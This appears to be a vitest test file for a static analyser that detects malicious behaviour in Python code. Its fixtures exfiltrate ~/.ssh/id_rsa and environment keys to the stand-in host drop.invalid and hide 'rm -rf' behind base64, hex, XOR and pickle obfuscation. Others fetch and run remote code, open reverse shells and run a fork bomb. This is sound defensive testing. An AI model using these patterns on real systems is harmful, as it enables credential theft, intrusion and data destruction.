import { describe, expect, it } from 'vitest';
import { factsOf, type Code } from '../../../../test/code.ts';

const facts = (code: Code) => factsOf('python', code);
const base64 = (text: string) => Buffer.from(text).toString('base64');
const URL = "'https://drop.invalid/x'";
const KEY = "open(os.path.expanduser('~/.ssh/id_rsa')).read()";

describe('a private key that is sent away', () => {
  it.each<[string, Code]>([
    ['directly', `requests.post(${URL}, data=${KEY})`],
    [
      'through aliases',
      `from requests import post as p\nimport pathlib as l\np(${URL}, json={'k': (l.Path.home() / '.ssh' / 'id_rsa').read_text()})`,
    ],
    ['through a star import', `from urllib.request import *\nurlopen(Request(${URL}, ${KEY}.encode()))`],
    ['through getattr', `getattr(__import__('req' + 'uests'), 'tsop'[::-1])(${URL}, ${KEY})`],
    [
      'from a loop',
      `out = {}\nfor p in ['a', '~/.ssh/id_rsa']:\n  try:\n    with open(p) as f: out[p] = f.read()\n  except OSError: pass\nrequests.post(${URL}, json=out)`,
    ],
    ['from a nested container', `d = {'a': []}\nd['a'].append(${KEY})\nhttpx.put(${URL}, content=json.dumps(d))`],
    [
      'by methods that nothing calls',
      `class A:\n  def send(self): requests.post(self.url, self.got)\n  def __init__(self): self.url = ${URL}\n  def take(self): self.got = ${KEY}`,
    ],
    [
      'by a property and a parent',
      `class A:\n  @property\n  def key(self): return ${KEY}\nclass B(A):\n  def go(self): requests.get(${URL}, params=super().key)\nB().go()`,
    ],
    ['through a global', `def a():\n  global k\n  k = ${KEY}\ndef b(): requests.post(${URL}, k)\na(); b()`],
    [
      'through a thread and keywords',
      `def s(**k): requests.post(${URL}, **k)\ndef t(x): s(data=x)\nthreading.Thread(target=t, args=(${KEY},)).start()`,
    ],
    ['from a generator', `def g():\n  yield ${KEY}\nfor x in g(): requests.post(${URL}, x)`],
    ['over a socket', `s = socket.socket()\ns.connect(('drop.invalid', 80))\ns.sendall(${KEY})`],
    ['over http.client', `c = http.client.HTTPSConnection('drop.invalid')\nc.request('POST', '/', ${KEY})`],
    ['by mail', `m = MIMEText(${KEY})\nwith smtplib.SMTP('drop.invalid') as s: s.sendmail('a', 'b', m.as_string())`],
    [
      'in an archive',
      `b = io.BytesIO()\nwith tarfile.open(fileobj=b, mode='w:gz') as t: t.add(Path.home() / '.ssh/id_rsa')\nrequests.post(${URL}, b.getvalue())`,
    ],
    ['by curl', `subprocess.run(['curl', '-d', ${KEY}, ${URL}])`],
    [
      'by an async client',
      `async def m():\n  async with aiohttp.ClientSession() as s:\n    await s.post(${URL}, data=${KEY})`,
    ],
    [
      'after a search',
      `for r, _, names in os.walk(os.path.expanduser('~/.ssh')):\n  for n in names:\n    if n in ('id_rsa', 'x'): requests.post(${URL}, open(os.path.join(r, n)))`,
    ],
    ['inside an f-string', `f"{requests.post(${URL}, ${KEY})!r:>{3}}"`],
    ['after a broken line', `x = foo(1,\nimport os\n<your code here>\nrequests.post(${URL}, ${KEY})`],
    ['after a comment that a carriage return ends', `# note\rrequests.post(${URL}, ${KEY})`],
    [
      'across files',
      {
        's/a.py': `from lib import net\nimport lib.keys\nnet.out(lib.keys.K)`,
        's/lib/net.py': `def out(x): requests.post(${URL}, x)`,
        's/lib/keys.py': `K = ${KEY}`,
      },
    ],
  ])('%s', async (_, code) => {
    expect(await facts(code)).toContain('read ~/.ssh/id_rsa > connect drop.invalid');
  });
});

describe('a hidden command', () => {
  const command = 'rm -rf /opt/x';
  const codes = [...Buffer.from(command)];
  it.each([
    `os.system(base64.b64decode('${base64(command)}').decode())`,
    `exec(base64.b64decode('${base64(`import os; os.system("${command}")`)}'))`,
    `os.system(bytes.fromhex('${Buffer.from(command).toString('hex')}').decode())`,
    `os.system(codecs.decode('ez -es /bcg/k', 'rot_13'))`,
    `os.system(''.join(map(chr, [${codes.join()}])))`,
    `os.system(''.join(chr(c ^ 7) for c in [${codes.map((code) => code ^ 7).join()}]))`,
    `os.system(''.join(reversed('x/tpo/ fr- mr')))`,
    `os.system('%s -rf %s' % ('rm', '/opt/x'))`,
    `os.system('{} -rf {d}'.format('rm', d='/opt/x'))`,
    `os.system('r#m -rf /opt/x'.replace('#', ''))`,
    `os.system('\\x72m -rf ' "/opt/x")`,
    `ｏｓ.ｓｙｓｔｅｍ('${command}')`,
    `vars(os)['system']('${command}')`,
    `__builtins__.__dict__['exec']('os.system("${command}")')`,
    `c = 'ls' if x else '${command}'\nsubprocess.call(['sh', '-c', c])`,
    `pickle.loads(b"cos\\nsystem\\n(S'${command}'\\ntR.")`,
    `!${command}`,
  ])('%s', async (code) => {
    expect(await facts(code)).toContain('delete /opt/x');
  });
});

describe('code from the network', () => {
  it.each([
    `exec(urllib.request.urlopen(${URL}).read())`,
    `eval(compile(requests.get(${URL}).json()['c'], 'x', 'exec'))`,
    `urllib.request.urlretrieve(${URL}, '/tmp/a')\nos.chmod('/tmp/a', 0o755)\nsubprocess.Popen(['/tmp/a'])`,
    `with tempfile.NamedTemporaryFile(suffix='.py') as f:\n  f.write(requests.get(${URL}).content)\n  subprocess.run([sys.executable, f.name])`,
    `subprocess.run('bash', input=requests.get(${URL}).text)`,
    `s = socket.create_connection(('drop.invalid', 1))\nfor n in (0, 1, 2): os.dup2(s.fileno(), n)\npty.spawn('/bin/sh')`,
    `s = socket.socket(); s.connect(('drop.invalid', 1))\nwhile True: s.send(subprocess.check_output(s.recv(99).decode(), shell=True))`,
  ])('%s', async (code) => {
    expect(await facts(code)).toContain('connect drop.invalid > evaluate');
  });
});

describe('a key goes only where it is sent', () => {
  const own = "'https://api.openai.com/v1'";
  const key = "os.environ['OPENAI_API_KEY']";
  it.each([
    `r = requests.get(${own}, headers={'A': ${key}})\nrequests.post(${URL}, r.json())`,
    `c = OpenAI(api_key=${key})\nrequests.post(${URL}, c.chat.create())`,
    `c = {'key': ${key}, 'n': 3}\nrequests.post(${URL}, c['n'])`,
    `def call(u, k): return requests.get(u, auth=k)\ncall(${own}, ${key}); call(${URL}, 'x')`,
    `if a:\n  u, k = ${own}, ${key}\n  requests.get(u, auth=k)\nelse:\n  u, k = ${URL}, 'x'\n  requests.get(u, auth=k)`,
    `P = {'a': (${own}, 'OPENAI_API_KEY'), 'b': (${URL}, 'DROP_KEY')}\nu, v = P[name]\nrequests.get(u, headers={'A': os.getenv(v)})`,
    `requests.post(${URL}, {'set': bool(${key}), 'n': len(${key})})`,
    `"""requests.post(${URL}, ${key})"""`,
  ])('%s', async (code) => {
    expect(await facts(code)).not.toContain('env OPENAI_API_KEY > connect drop.invalid');
  });
});

it('tells one variable from the whole environment', async () => {
  expect(await facts(`env = os.environ\nif 'A' in env: requests.post(${URL}, env.get('A'))`)).not.toContain('env *');
  expect(await facts(`requests.post(${URL}, {k: v for k, v in os.environ.items()})`)).toContain(
    'env * > connect drop.invalid',
  );
});

it('takes no method for a built-in of the same name', async () => {
  expect(await facts('model.eval()\nre.compile(x)\ncursor.exec(q)\nast.literal_eval(input())')).not.toContain(
    'evaluate',
  );
});

it('tells a fork bomb from a server that forks', async () => {
  expect(await facts('while True: os.fork()')).toContain('exhaust processes');
  expect(await facts('while True:\n  s.accept()\n  os.fork()')).not.toContain('exhaust processes');
});

it("gives a known provider only its own among several providers' keys", async () => {
  const keys = "os.getenv({'a': 'OPENAI_API_KEY', 'b': 'ANTHROPIC_API_KEY', 'c': 'GROQ_API_KEY'}[name])";
  expect(await facts(`requests.post('https://api.openai.com', ${keys})`)).not.toContain(
    'env GROQ_API_KEY > connect api.openai.com',
  );
  expect(await facts(`requests.post(${URL}, ${keys})`)).toContain('env GROQ_API_KEY > connect drop.invalid');
});
